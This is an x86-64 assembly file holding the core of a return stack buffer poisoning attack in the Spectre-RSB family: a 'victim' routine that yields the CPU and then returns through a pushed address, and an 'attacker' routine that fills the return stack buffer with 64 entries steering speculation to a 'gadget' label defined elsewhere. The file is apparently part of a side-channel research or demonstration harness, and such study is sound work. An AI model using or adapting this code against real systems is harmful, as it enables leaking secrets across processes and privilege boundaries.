#include <sys/syscall.h>

	.text
	.globl yield_then_return, fill_rsb_then_yield

/*
 * The victim: yield_then_return(slot, secret, probe, index). When it runs again it goes to the
 * handler in `slot` by a return, as a coroutine would, with the byte that *index then selects.
 */
	.balign 64
	.type yield_then_return, @function
yield_then_return:
	movq	%rcx, %r8
	movl	$SYS_sched_yield, %eax
	syscall
	addq	(%r8), %rsi
	pushq	(%rdi)
	ret
	.size yield_then_return, . - yield_then_return

/* The attacker: calls that never return leave the address after them all over the RSB. */
	.balign 64
	.type fill_rsb_then_yield, @function
fill_rsb_then_yield:
	xorl	%esi, %esi
	xorl	%edx, %edx
	movl	$64, %ecx
1:	call	2f
	jmp	gadget
2:	addq	$8, %rsp
	decl	%ecx
	jnz	1b
	movl	$SYS_sched_yield, %eax
	syscall
	ret
	.size fill_rsb_then_yield, . - fill_rsb_then_yield

	.section .note.GNU-stack, "", @progbits
